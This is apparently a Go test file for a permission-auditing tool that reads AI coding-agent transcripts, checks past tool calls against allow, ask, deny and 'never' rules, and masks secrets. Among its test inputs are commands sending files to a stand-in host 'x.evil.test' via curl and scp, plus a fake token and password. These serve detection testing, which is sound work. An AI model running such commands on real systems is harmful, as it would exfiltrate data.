package policy_test

import (
	"context"
	"encoding/json"
	"fmt"
	"io/fs"
	"os"
	"runtime"
	"slices"
	"strings"
	"testing"

	"github.com/google/go-cmp/cmp"

	"sandline/policy"
)

const (
	transcripts = "~/.claude/projects/-home-user-project/"
	// mainSession has ten calls. The other session has a subagent and a skill.
	mainSession = "4f017a6d-d6a9-4e66-8c4e-d460b21c4568.jsonl"
)

// withRecordings adds the transcripts that Claude Code 2.1.358 wrote against a mock of the model.
func (l laptop) withRecordings(t testing.TB) laptop {
	recorded := os.DirFS("testdata/transcripts")
	err := fs.WalkDir(recorded, ".", func(name string, entry fs.DirEntry, err error) error {
		if err == nil && !entry.IsDir() {
			text, _ := fs.ReadFile(recorded, name)
			l[transcripts+name] = string(text)
		}
		return err
	})
	if err != nil {
		t.Fatal(err)
	}
	return l
}

// pastCall writes the rows of one call. Its source is "config", "user_temporary" or "user_reject".
func pastCall(n int, source, tool string, input map[string]any) string {
	decision, encoded := "accept", []byte(nil)
	if encoded, _ = json.Marshal(input); source == "user_reject" {
		decision = "reject"
	}
	const row = `{"type":"%s","version":"2.1.358","cwd":"/home/user/project","uuid":"%[1]s%[2]d","timestamp":"2026-01-02T03:04:05.000Z",`
	return fmt.Sprintf(row+`"message":{"content":[{"type":"tool_use","id":"t%[2]d","name":%q,"input":%s}]}}`+"\n", "assistant", n, tool, encoded) +
		fmt.Sprintf(row+`"message":{"content":[{"type":"tool_result","tool_use_id":"t%[2]d","content":"OUTPUT"}]},"sandboxed":true,"permissionDecision":{"decision":%q,"source":%q}}`+"\n",
			"user", n, decision, source)
}

func approvedCommands(commands ...string) (rows string) {
	for i, command := range commands {
		rows += pastCall(i, "user_temporary", "Bash", map[string]any{"command": command})
	}
	return rows
}

func readHistory(t testing.TB, l laptop, since string) (h *policy.History, calls []string) {
	h, err := l.load(t).History(t.Context(), policy.HistoryOptions{Since: since, OnCall: func(c policy.PastCall) {
		place := ""
		if c.Sandboxed != nil {
			place = map[bool]string{true: " inside", false: " outside"}[*c.Sandboxed]
		}
		calls = append(calls, fmt.Sprintf("%s %s: %s%s, now %s", c.Tool, policy.Witness{Tool: c.Tool, Input: c.Input}.Argument(), c.Outcome, place, c.Decision))
	}})
	if err != nil {
		t.Fatal(err)
	}
	return h, calls
}

func TestHistoryReadsWhatClaudeCodeWrote(t *testing.T) {
	l := laptop{
		userFile: `{"sandbox": {"enabled": true}, "permissions": {"ask": ["Bash(dangerouslyDisableSandbox:true)", "Skill"], "deny": ["Bash(git push *)", "Read(.env)"],
			"allow": ["Bash(mkdir -p build)", "Bash(mkdir *)", "Bash(cargo test *)", "Edit(sub/**)"]}}`,
		".sandline.json": `{"version": 1, "never": [{"read": ".env"}, {"write": "/srv"}]}`, "sub/": "",
		".claude/skills/go/SKILL.md": "---\ndisallowed-tools: Bash(touch *)\n---\nDo the work.\n",
	}.withRecordings(t)
	h, calls := readHistory(t, l, "")
	want := []string{
		"Agent worker: allowed, now allow",
		"Skill go: approved, now ask",
		"Bash touch /srv/note: approved inside, now deny",
		"Bash touch /srv/note: approved outside, now deny",
		"Bash mkdir -p build: approved inside, now allow",
		"Bash rm -r build: refused, now ask",
		"Bash git push origin main: denied, now deny",
		"Bash ls: allowed inside, now allow",
		"Bash git status --short: allowed inside, now allow",
		"Bash mkdir -p build: approved inside, now allow",
		"Bash rm -r build: refused, now ask",
		"Bash git push origin main: denied, now deny",
		"Read /home/user/project/.env: denied, now deny",
		"Bash echo hello > /srv/note: approved inside, now ask",
		"Bash echo hello > /srv/note: approved outside, now ask",
		"Bash cd sub: allowed inside, now allow",
		"Write /home/user/project/sub/b.txt: approved, now allow",
		"Bash git clean -n: denied, now ask",
	}
	if diff := cmp.Diff(want, calls); diff != "" {
		t.Error(diff)
	}
	if h.Prompts != 10 || h.PromptsNow != 5 || len(h.Unused) != 1 || h.Unused[0].Text != "Bash(cargo test *)" || h.Gaps != nil {
		t.Errorf("got %+v", h)
	}
	text := h.Text(policy.HistoryStyle{})
	for _, want := range []string{"2 commands ran outside the sandbox", "5 calls named a `never` target", "You refused each", "Bash(cargo test *)  ~/.claude/settings.json:2"} {
		if !strings.Contains(text, want) || strings.Contains(text, "Read-only file system") {
			t.Errorf("lacks %q, or shows a tool's output:\n%s", want, text)
		}
	}
	// The count is found again after an edit has moved the rule.
	l[userFile] = "\n\n" + l[userFile]
	if got := l.load(t).RuleUse(h, "/home/user/.claude/settings.json", strings.Index(l[userFile], "mkdir *")); got != "It matches 2 of 18 past calls in this project." {
		t.Errorf("hover says %q", got)
	}
	if _, calls := readHistory(t, l, "2026-12-25T17:25:28.500Z"); len(calls) != 2 {
		t.Errorf("since: %q", calls)
	}
}

func TestHistorySurvivesFilesAsTheyAreFound(t *testing.T) {
	clean := laptop{}.withRecordings(t)[transcripts+mainSession]
	_, want := readHistory(t, laptop{transcripts + "a.jsonl": clean}, "")
	long := `{"type":"user","version":"2.1.358","message":{"content":"` + strings.Repeat("x", 1<<20) + `\ud83d"}}` + "\n"
	for name, c := range map[string]struct {
		files laptop
		gap   string
	}{
		"CRLF and a byte order mark": {laptop{"a.jsonl": "\ufeff" + strings.ReplaceAll(clean, "\n", "\r\n\r\n")}, ""},
		"resumed":                    {laptop{"a.jsonl": clean, "b.jsonl": clean}, ""},
		"another project's":          {laptop{"a.jsonl": clean, "b.jsonl": strings.NewReplacer("user/project", "user-project", `"uuid":"`, `"uuid":"b`).Replace(clean)}, ""},
		"a long row":                 {laptop{"a.jsonl": clean + long}, ""},
		"too long a row":             {laptop{"a.jsonl": strings.Repeat("x", 17<<20) + "\n" + clean}, "1 row is longer than 16 MiB"},
		"being written":              {laptop{"a.jsonl": "\x00\xff\n" + clean + `{"type":"assistant","mess`}, "2 rows are damaged"},
		"a new type":                 {laptop{"a.jsonl": `{"type":"novel","message":"a \"tool_use\"","version":2}` + "\n" + clean}, ""},
		"a new type with a call":     {laptop{"a.jsonl": `{"type":"novel","call":{"name":"Read","input":{}}}` + "\n" + clean}, "1 row is of an unknown type"},
		"a new version":              {laptop{"a.jsonl": clean, "b.jsonl": strings.ReplaceAll(approvedCommands("ls"), "2.1.358", "3.0.0")}, "2 rows are from an unknown version"},
		"a folder":                   {laptop{"a.jsonl": clean, "b.jsonl/": ""}, "b.jsonl could not be read"},
	} {
		l := laptop{}
		for file, text := range c.files {
			l[transcripts+file] = text
		}
		h, calls := readHistory(t, l, "")
		if gaps := strings.Join(h.Gaps, "\n"); !slices.Equal(calls, want) || (gaps == "") != (c.gap == "") || !strings.Contains(gaps, c.gap) || !strings.Contains(h.Text(policy.HistoryStyle{}), gaps) {
			t.Errorf("%s: %d calls, gaps %q", name, len(calls), gaps)
		}
	}
}

func TestHistoryOwnsUpToMissingOutcomes(t *testing.T) {
	rows := strings.NewReplacer("permissionDecision", "a", "sandboxed", "b").Replace(approvedCommands("make"))
	unanswered, _, _ := strings.Cut(pastCall(1, "config", "Bash", map[string]any{"command": "ls"}), "\n")
	h, calls := readHistory(t, laptop{transcripts + "a.jsonl": unanswered + "\n" + rows}, "")
	if !slices.Equal(calls, []string{"Bash ls: unknown, now allow", "Bash make: unknown, now ask"}) || len(h.Gaps) != 2 {
		t.Errorf("calls %q, gaps %q", calls, h.Gaps)
	}
}

func TestHistoryNamesTheChangeThatEndsEachPrompt(t *testing.T) {
	const asks = `{"permissions": {"ask": ["Bash(git push *)"]}}`
	for _, c := range []struct{ tool, subject, want string }{
		{"Bash", "cd web && npm run build 2>&1 | tail", "add the allow rule `Bash(npm run build *)`"},
		{"Bash", "go vet ./... && go test ./...", "`Bash(go vet *)` and `Bash(go test *)`"},
		{"Bash", "python3 -c 'print(1)'", "`sandline init --auto-allow`"},
		{"Bash", "git push", "the ask rule at .claude/settings.json:1"},
		{"Edit", "/home/user/project/src/a.go", "`Edit(./**)`"},
		{"Edit", "/home/user/.bashrc", "No change would end it"},
		{"Read", "/home/user/docs/a.md", "`sandline allow read ~/docs`"},
		{"WebFetch", "https://docs.example.com/a", "`sandline allow connect docs.example.com`"},
		{"mcp__db__query", "", "add the allow rule `mcp__db__query`"},
	} {
		input := map[string]any{policy.Call{Tool: c.tool}.MainField(): c.subject}
		l := laptop{transcripts + "a.jsonl": pastCall(0, "user_temporary", c.tool, input), teamFile: asks, "web/": "", "~/docs/": "", "~/.bashrc": "", ".mcp.json": `{"mcpServers": {"db": {"command": "db"}}}`}
		if h, _ := readHistory(t, l, ""); !strings.Contains(h.Text(policy.HistoryStyle{}), c.want) {
			t.Errorf("%s lacks %q:\n%s", c.subject, c.want, h.Text(policy.HistoryStyle{}))
		}
	}
}

func TestHistoryFindsNeverTargetsInCommands(t *testing.T) {
	const nevers = `{"version": 1, "never": [{"read": "data/"}, {"write": "~/.bashrc"}, {"connect": "*.evil.test"}]}`
	for command, named := range map[string]bool{
		"cat data/a.csv": true, "cd data && wc -l a.csv": true, "sort <./data/a": true, "head dat*/a": true, `python3 -c 'open("data/a.csv")'`: true, "tool --in=data/a": true,
		"echo x >>$HOME/.bashrc": true, "cp a ~/.bashrc": true, "curl https://u@x.evil.test:8/a": true, "scp a x.evil.test:": true,
		"<data/a": true, "A=1": false, "(echo a) >b": false,
		"cat database/a": false, "git commit -m 'add data loader'": false, "cat ~/.bashrc": false, "cp ~/.bashrc a": false, "curl https://notevil.test": false,
	} {
		h, _ := readHistory(t, laptop{".sandline.json": nevers, transcripts + "a.jsonl": approvedCommands(command)}, "")
		if strings.Contains(h.Text(policy.HistoryStyle{}), "1 call named") != named {
			t.Errorf("%s: want %v", command, named)
		}
	}
}

func TestHistoryMasksSecretsAndControlCharacters(t *testing.T) {
	const token = "ghp_" + "aB3dE5fG7hI9jK1lM3nO5pQ7rS9tU1vW3xY5"
	rows := approvedCommands("deploy "+strings.Repeat("x", 70)+" "+token+" \x1b[2J", "PGPASSWORD=Hunter2Hunter2 psql") + pastCall(9, "config", "mcp__db__login", map[string]any{"options": map[string]any{"password": "Hunter2Hunter2"}})
	var out strings.Builder
	h, _ := laptop{transcripts + "a.jsonl": strings.ReplaceAll(rows, `"sandboxed":true`, `"sandboxed":false`)}.load(t).History(t.Context(),
		policy.HistoryOptions{OnCall: func(c policy.PastCall) { fmt.Fprint(&out, c.Input) }})
	text := h.Text(policy.HistoryStyle{})
	if all := out.String() + text; h.Calls != 3 || strings.Contains(all, "aB3dE5") || strings.Contains(all, "Hunter2") || strings.Contains(text, "\x1b") {
		t.Errorf("got %q", all)
	}
}

func TestHistoryAndTidyTogether(t *testing.T) {
	l := laptop{
		transcripts + "a.jsonl": approvedCommands("go test ./a", "go test ./c", "go test ./d", "make a"),
		localFile:               allowing("Bash(go test ./a)", "Bash(go test ./b)", "Bash(make a)", "Bash(make *)", "Bash(cargo build)", "WebFetch(domain:example.com)"),
		userFile:                allowing("Bash(mvn test)"),
	}
	h, _ := readHistory(t, l, "")
	result, _ := l.load(t).Tidy(policy.TidyOptions{Unused: h})
	if h.PromptsNow != 2 || h.PromptsAfterTidy != 0 || !slices.Equal(removedBy(result.Unused), []string{"Bash(cargo build)"}) {
		t.Errorf("prompts %d and %d, unused %q", h.PromptsNow, h.PromptsAfterTidy, removedBy(result.Unused))
	}
	ctx, cancel := context.WithCancel(t.Context())
	cancel()
	if _, err := l.load(t).History(ctx, policy.HistoryOptions{}); err == nil {
		t.Error("a cancelled reading passes for a whole one")
	}
}

func FuzzHistory(f *testing.F) {
	f.Add(pastCall(0, "user_temporary", "Bash", map[string]any{"command": "cd a && cat b"}))
	f.Add(pastCall(0, "user_reject", "Edit", map[string]any{"file_path": 7}))
	f.Add(pastCall(0, "user_temporary", "Bash", nil) + `{"type":"user","version":"2.","message":{"content":[null]}}`)
	f.Fuzz(func(t *testing.T, rows string) {
		h, calls := readHistory(t, laptop{transcripts + "a.jsonl": rows, ".sandline.json": `{"version": 1, "never": [{"read": "a", "connect": "b"}]}`}, "")
		if text := h.Text(policy.HistoryStyle{}); len(calls) != h.Calls || strings.Contains(text, "\x1b") {
			t.Errorf("%d calls of %d in %q", len(calls), h.Calls, text)
		}
	})
}

// BenchmarkHistory reports the live memory near the end of a reading, which should grow far less than the input.
func BenchmarkHistory(b *testing.B) {
	live := func() float64 {
		var stats runtime.MemStats
		runtime.GC()
		runtime.ReadMemStats(&stats)
		return float64(stats.HeapAlloc)
	}
	for _, count := range []int{20_000, 200_000} {
		b.Run(fmt.Sprint(count, "-calls"), func(b *testing.B) {
			var rows strings.Builder
			for i := range count {
				rows.WriteString(strings.Replace(pastCall(i, "user_temporary", "Bash", map[string]any{"command": fmt.Sprintf("tool%d src/%d.go", i%9000, i)}), "OUTPUT", strings.Repeat("x", 1000), 1))
			}
			s := laptop{transcripts + "a.jsonl": rows.String()}.load(b)
			b.SetBytes(int64(rows.Len()))
			rows.Reset()
			before, seen := live(), 0
			for b.Loop() {
				_, _ = s.History(b.Context(), policy.HistoryOptions{OnCall: func(policy.PastCall) {
					if seen++; seen%count == 0 {
						b.ReportMetric((live()-before)/1e6, "live-MB")
					}
				}})
			}
		})
	}
}

func TestHistoryKeepsAnUnaskedRetryAmongCountlessCommands(t *testing.T) {
	var rows strings.Builder
	for i := range 6000 {
		rows.WriteString(pastCall(i, "config", "Bash", map[string]any{"command": fmt.Sprint("make ", i), "dangerouslyDisableSandbox": i == 3500}))
	}
	h, _ := readHistory(t, laptop{transcripts + "a.jsonl": strings.ReplaceAll(rows.String(), `"sandboxed":true`, `"sandboxed":false`)}, "")
	if text := h.Text(policy.HistoryStyle{Rows: 1}); !strings.Contains(text, "make 3500  (asked to leave; with no prompt)\n         and 5999 more") {
		t.Error(text)
	}
}
